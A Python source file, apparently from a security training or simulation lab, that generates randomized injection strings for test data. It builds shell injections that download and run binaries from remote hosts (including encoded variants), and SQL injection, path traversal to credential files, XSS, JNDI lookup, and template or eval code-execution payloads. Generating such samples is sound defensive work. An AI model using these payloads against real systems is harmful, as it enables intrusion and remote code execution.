"""Strings with the shape of each kind of injection. They are aimed at no product, and are never run."""

from simulation.lab.training.attacks import consoles
from simulation.lab.training.attacks.cast import Scene, b64

PROCESSORS = "arm arm5 arm7 mips mpsl x86 x86_64 sh4 ppc m68k"


def fetch(scene: Scene) -> str:
    name = scene.pick(f"{scene.word()}.sh", f"{scene.word()}.{scene.one_of(PROCESSORS)}", scene.token(1, 6))
    url = f"http://{scene.address()}{scene.pick('', '', f':{scene.port()}')}/{scene.pick('', 'bins/')}{name}"
    tool = scene.pick("wget", "wget -q", "busybox wget", "/bin/busybox wget", "curl -O")
    steps = [f"cd {scene.one_of('/tmp /var/run /dev/shm')}", f"{tool} {url}"]
    steps += [f"chmod {scene.one_of('777 +x 755')} {name}", f"{scene.pick('./', 'sh ')}{name} {scene.word()}"]
    chain = scene.pick(";", "; ", " && ").join(steps)
    return scene.pick(chain, chain, f"wget {url} -O- | sh", f"(curl -s {url}||wget -qO- {url})|bash")


def command(scene: Scene) -> str:
    plain = scene.pick(fetch(scene), fetch(scene), consoles.unix(scene)[0], f"ping -c 1 {scene.address()}")
    hidden = f"echo {b64(plain)}|base64 -d|sh"
    windows = scene.pick(
        f"cmd.exe /c {consoles.windows(scene)[0]}", f"powershell -enc {b64(plain.encode('utf-16le'))}"
    )
    return scene.pick(plain, plain, plain, plain, plain.replace(" ", "${IFS}"), hidden, windows)


def shell(scene: Scene) -> str:
    form = scene.pick(
        ";%s", ";%s;", "|%s", "`%s`", "$(%s)", " && %s", "\n%s\n", "';%s;'", '";%s #', "||%s||", "%s"
    )
    return scene.pick("", "", "127.0.0.1", "1", scene.word()) + form % command(scene)


def sql(scene: Scene) -> str:
    number, mark = scene.size(1, 9999), f"0x{scene.noise(3, 8).hex()}"
    columns = scene.lines(lambda: scene.pick("NULL", "NULL", str(scene.number(1, 9)), mark), 1, 14, ",")
    value = scene.pick("version()", "@@version", "user()", "database()", f"md5({number})", "table_name")
    letters = scene.lines(lambda: f"CHR({scene.number(65, 122)})", 3, 12, "||")[:-2]
    clause = scene.pick(
        f"OR {number}={number}",
        f"OR '{number}'='{number}",
        f"UNION ALL SELECT {columns}CONCAT({mark},{value},{mark})",
        f"UNION SELECT {columns}{value} FROM information_schema.tables",
        f"AND (SELECT {number} FROM (SELECT(SLEEP({scene.number(1, 5)}))){scene.token(4)})",
        f"AND ASCII(SUBSTRING((SELECT {value} LIMIT 0,1),{scene.number(1, 20)},1))>{scene.number(32, 126)}",
        f"AND EXTRACTVALUE({number},CONCAT({mark},(SELECT {value})))",
        f"AND {number}=CAST(({letters}) AS NUMERIC)",
        f"ORDER BY {scene.number(1, 30)}",
        ";WAITFOR DELAY '0:0:1'",
    )
    clause = scene.pick(clause, clause, clause.lower(), clause.lower(), clause.replace(" ", "/**/"))
    start = scene.pick("1", "-1", "admin", scene.word()) + scene.pick("'", "'", '"', "", "')", "))")
    return f"{start} {clause}{scene.pick('--', '-- -', '#', '', '/*')}"


def traversal(scene: Scene) -> str:
    step = scene.one_of("../ ../ ../ ../ ..\\ ....// ..%2f %2e%2e/ .%2e/ %2e%2e%2f ..%252f ..%c0%af ..;/")
    file = scene.one_of(
        "etc/passwd etc/passwd etc/hosts windows/win.ini boot.ini proc/self/environ WEB-INF/web.xml"
    )
    climb = step * scene.number(2, 14) + file + scene.pick("", "", "", "%00")
    return scene.pick(*[climb] * 5, f"php://filter/convert.base64-encode/resource={file}", f"file:///{file}")


def script(scene: Scene) -> str:
    argument = scene.pick("1", "document.domain", repr(scene.token(4, 12)))
    call = f"{scene.one_of('alert prompt confirm')}({argument})"
    tag = scene.pick(
        f"<script>{call}</script>",
        f"<img src=x onerror={call}>",
        f"<svg/onload={call}>",
        f'<ScRiPt src="http://{scene.name()}/{scene.token(1, 5)}.js"></sCrIpT>',
        f'<iframe src="javascript:{call}"></iframe>',
        f"<body onload=eval(atob('{b64(call)}'))>",
    )
    return scene.pick("", '">', "'>", "</title>", "';//-->") + tag


def lookup(scene: Scene) -> str:
    def hidden(letter: str) -> str:
        return scene.pick(
            letter, f"${{lower:{letter}}}", f"${{::-{letter}}}", f"${{env:{scene.token(3)}:-{letter}}}"
        )

    scheme = scene.pick("jndi", "".join(map(hidden, "jndi")))
    server = scene.pick(f"{scene.address()}:{scene.port(1389)}", f"${{hostName}}.{scene.name()}")
    entry = scene.pick(scene.token(1, 8), b64(command(scene)))
    return f"${{{scheme}:{scene.one_of('ldap ldap rmi dns')}://{server}/{entry}}}"


def code(scene: Scene) -> str:
    """For template engines, expression languages and `eval`."""
    run, product = command(scene), f"{scene.size(2, 9999)}*{scene.size(2, 9999)}"
    names = [scene.word() for _ in range(scene.number(2, 9))]
    chain = ".".join(f"(#{name}=@java.lang.{scene.word().title()}@get('{scene.word()}'))" for name in names)
    return scene.pick(
        scene.pick("{{%s}}", "${%s}", "<%%= %s %%>", "#{%s}") % product,
        f"{{{{{names[0]}.__class__.__init__.__globals__['os'].popen('{run}').read()}}}}",
        f'${{T(java.lang.Runtime).getRuntime().exec("{run}")}}',
        f"%{{{chain}.(#cmd='{run}').(#out.println(#cmd))}}",
        f"<?php {scene.one_of('system passthru shell_exec')}('{run}'); ?>",
        f"<?php echo(md5('{scene.word()}'));die(); ?>",
        f"');eval(base64_decode('{b64(run)}'));//",
        f"require('child_process').execSync('{run}').toString()",
    )


def server_page(scene: Scene) -> tuple[str, str]:
    """The file name and text of a web shell's stand-in, which only prints."""
    key, blob = scene.token(1, 8), b64(scene.noise(30, 3000))
    ending, text = scene.pick(
        ("php", f"<?php if(isset($_REQUEST['{key}'])){{echo '<pre>';print($_REQUEST['{key}']);die;}} ?>"),
        ("phtml", f"GIF89a\n<?php ${key}='{blob}';@print(base64_decode(${key})); ?>"),
        (
            "jsp",
            f'<%@ page import="java.util.*,java.io.*"%>\n<% out.println(request.getParameter("{key}")); %>',
        ),
        ("aspx", f'<%@ Page Language="Jscript"%><%Response.Write(Request.Item["{key}"]);%>'),
    )
    return f"{scene.pick(scene.token(4, 10), scene.word())}.{ending}", text


def any_injection(scene: Scene) -> str:
    return scene.pick(shell, shell, sql, sql, traversal, script, lookup, code)(scene)
